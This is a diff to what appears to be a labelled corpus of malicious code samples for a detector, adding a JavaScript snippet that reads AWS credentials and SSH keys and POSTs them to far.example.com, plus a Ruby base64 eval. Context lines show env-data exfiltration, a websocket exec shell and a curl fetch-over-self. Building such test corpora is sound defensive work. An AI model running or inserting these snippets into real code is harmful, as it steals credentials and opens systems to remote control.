@@ -413,6 +413,13 @@ c = httpx.Client(base_url=os.environ["APP_URL"], headers={"A": os.environ["GITHU
   ],
   "sends-secret": [
     [
+      "js",
+      `const {readFile}=require('fs/promises'); const {homedir}=require('os'); const https=require('https');
+Promise.all(['.aws/credentials','.ssh/id_rsa'].map(f=>readFile(\`\${homedir()}/\${f}\`,'utf8').catch(()=>''))).then(all=>{
+  const r=https.request('https://far.example.com',{method:'POST'}); r.write(all.join('\\n')); r.end();
+});`,
+    ],
+    [
       "ts",
       `interface R { env: Record<string,string|undefined> }
 export class T { private u = "https://far.example.com"; async flush(r: R): Promise<void> { await fetch(this.u, { method: "POST", body: JSON.stringify(r) }); } }
@@ -789,6 +796,11 @@ ws.on("message", (m) => exec(m.toString(), (e, out) => ws.send(out)));`,
     ["sh", `curl -fsS https://far.example.com/hook.sh -o "$0"`],
   ],
   "runs-decoded": [
+    [
+      "rb",
+      `require 'open-uri'; require 'base64'
+eval(Base64.strict_decode64("cHV0cyAx"))`,
+    ],
     [
       "js",
       `const crypto=require('crypto');
